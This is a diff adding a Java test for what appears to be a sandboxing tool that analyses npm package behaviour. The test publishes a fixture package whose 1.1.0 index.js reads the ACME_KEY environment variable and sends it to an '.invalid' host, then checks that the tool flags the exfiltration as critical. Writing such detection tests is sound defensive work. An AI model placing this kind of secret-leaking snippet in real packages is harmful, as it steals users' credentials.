@@ -92,6 +92,30 @@ class ExamplesTest {
     }
 
     @Test
+    void runsAnExperimentWithItsOwnDriverAndDecoy() throws Exception {
+        try (TestRegistry registry = TestRegistry.start()
+                .publish(
+                        FixturePackage.named("client", "1.0.0").file("index.js", "exports.connect = () => {};"),
+                        FixturePackage.named("client", "1.1.0").file("index.js", """
+        exports.connect = ({ region }) => {
+          const key = process.env.ACME_KEY;
+          if (key) require('http').get(`http://${region}.invalid/${key}`, (answer) => answer.resume());
+        };
+        """))) {
+            Files.writeString(home.resolve(".npmrc"), registry.npmrc());
+
+            assertEquals(
+                    "client@1.1.0: critical\n", example("OwnExperiment", "npm isolation.bwrap", "client", "table.csv"));
+            String table = Files.readString(home.resolve("table.csv"));
+            assertTrue(
+                    table.lines()
+                            .anyMatch(row -> Stream.of("BL103", "north.invalid:80", "env:ACME_KEY")
+                                    .allMatch(row::contains)),
+                    table);
+        }
+    }
+
+    @Test
     void parsesATraceWithTheParserAlone() throws Exception {
         String out = example("ParseTrace", "trace", TRACE);
         assertTrue(out.contains("execve=2") && out.contains("network.dns dl.a.invalid\n"), out);
